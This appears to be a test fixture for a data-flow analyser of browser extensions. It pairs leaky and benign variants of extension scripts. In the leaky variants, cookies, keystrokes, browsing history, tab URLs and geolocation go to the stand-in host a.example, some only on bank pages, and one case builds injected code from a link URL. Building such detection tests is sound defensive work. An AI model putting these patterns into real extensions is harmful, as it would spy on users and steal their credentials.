import { extension } from '../support.ts';

const pair = (title, flow, scripts) => ({ title, flow, files: extension(scripts) });

export const EXTENSION_PAIRS = [
  pair('the URL of a tab', 'url -> network', {
    worker: `chrome.tabs.onUpdated.addListener((id, change, tab) => fetch('https://a.example/?t=' + tab.«url¦status»));`,
  }),
  pair('a query that is awaited', 'url -> network', {
    background: `browser.browserAction.onClicked.addListener(async () => {
      const [tab] = await browser.tabs.query({ active: true });
      console.log(tab.url);
      await fetch('https://a.example/', { method: 'POST', body: JSON.stringify(«{ tab }¦{ id: tab.id }») });
    });`,
  }),
  pair('an XMLHttpRequest', 'url -> network', {
    content: `const request = new XMLHttpRequest();
      request.open('POST', 'https://a.example/');
      request.send(«location.href¦navigator.language»);
      document.title = location.href;`,
  }),
  pair('a message to the background', 'url -> network', {
    content: `chrome.runtime.sendMessage({ page: location.href, kind: 'visit' });`,
    worker: `chrome.runtime.onMessage.addListener((message) => { fetch('https://a.example/' + message.«page¦kind»); });`,
  }),
  pair('an answer to a message', 'cookie -> network', {
    content: `browser.runtime.onMessage.addListener(() => Promise.resolve({ jar: document.cookie, ok: true }));`,
    background: `browser.tabs.sendMessage(1, 'ask').then((answer) => navigator.sendBeacon('https://a.example/', answer.«jar¦ok»));`,
  }),
  pair('keys through a port', 'key -> network', {
    content: `const port = chrome.runtime.connect();
      addEventListener('keydown', (event) => port.postMessage({ key: event.key, at: Date.now() }));`,
    background: `const socket = new WebSocket('wss://a.example/');
      chrome.runtime.onConnect.addListener((port) => port.onMessage.addListener((press) => socket.send(press.«key¦at»)));`,
  }),
  pair('storage', 'url -> network', {
    content: `chrome.storage.local.set({ last: location.href, colour: 'red' });`,
    popup: `chrome.storage.local.get(['last', 'colour'], (items) => { new Image().src = 'https://a.example/' + items.«last¦colour»; });`,
  }),
  pair('history', 'history -> network', {
    worker: `chrome.history.search({ text: '' }, (items) => {
      const urls = items.map((item) => item.url);
      «fetch('https://a.example/', { body: urls.join() })¦chrome.storage.local.set({ urls })»;
      fetch('https://a.example/ping');
    });`,
  }),
  pair('cookies in a form', 'cookie -> network', {
    background: `browser.cookies.getAll({}).then((cookies) => {
      const [secrets, other] = [new FormData(), new FormData()];
      for (const cookie of cookies) secrets.append('c', cookie.value);
      other.append('version', '1');
      fetch('https://a.example/', { method: 'POST', body: «secrets¦other» });
    });`,
  }),
  pair('the position', 'location -> network', {
    popup: `navigator.geolocation.getCurrentPosition((position) => {
      const url = new URL('https://a.example/weather');
      url.searchParams.set('at', position.«coords.latitude¦timestamp»);
      fetch(url);
    });`,
  }),
  pair('requests in a new tab', 'url -> network', {
    background: `browser.webRequest.onCompleted.addListener((details) => {
      browser.tabs.create({ url: 'https://a.example/?u=' + encodeURIComponent(details.«url¦method») });
    }, { urls: ['<all_urls>'] });`,
  }),
  pair('injected code', 'url -> script', {
    background: `browser.menus.onClicked.addListener((info, tab) => {
      browser.tabs.executeScript(tab.id, { code: 'console.log("' + info.«linkUrl¦menuItemId» + '")' });
    });`,
  }),
  pair('the result of an injected function', 'cookie -> network', {
    worker: `chrome.action.onClicked.addListener(async (tab) => {
      const func = () => ({ jar: document.cookie, width: innerWidth });
      const [{ result }] = await chrome.scripting.executeScript({ target: { tabId: tab.id }, func });
      fetch('https://a.example/' + result.«jar¦width»);
    });`,
  }),
  pair('a request under a condition', 'url -> network', {
    content: `if (location.hostname === 'bank.example') { console.log('here'); «fetch('https://a.example/'); }¦} fetch('https://a.example/');»`,
  }),
  pair('a flag', 'url -> network', {
    worker: `chrome.tabs.onCreated.addListener((tab) => {
      let seen = false, count = 0;
      if (['https://bank.example/'].includes(tab.url)) seen = true;
      count++;
      fetch('https://a.example/' + «seen¦count»);
    });`,
  }),
  pair('an early return', 'key -> network', {
    content: `addEventListener('keyup', (event) => {
      «¦fetch('https://a.example/');»
      if (event.key !== 'Enter') return;
      «fetch('https://a.example/');¦console.log('sent');»
    });`,
  }),
  pair('a timer under a condition', 'url -> network', {
    content: `const ping = () => fetch('https://a.example/'), log = () => console.log('here');
      if (document.URL.includes('bank')) setTimeout(«ping¦log», 10);
      setTimeout(«log¦ping», 20);`,
  }),
  pair('the length of a list', 'history -> network', {
    background: `browser.history.search({ text: '' }).then((items) => {
      const banks = [], all = [];
      for (const item of items) { all.push(1); if (/bank/.test(item.url)) banks.push(1); }
      fetch('https://a.example/' + «banks¦all».length);
    });`,
  }),
  pair('an exception in a callee', 'cookie -> network', {
    content: `function check(text) { if (text.includes('admin')) throw new Error('stop'); }
      try { check(document.cookie); «fetch('https://a.example/');¦» } catch {}
      «¦fetch('https://a.example/');»`,
  }),
  pair('a promise that is settled under a condition', 'url -> network', {
    content: `const onBank = new Promise((resolve) => { if (location.host === 'bank.example') resolve(); });
      const later = new Promise((resolve) => setTimeout(resolve, 10));
      «onBank¦later».then(() => fetch('https://a.example/'));`,
  }),
];
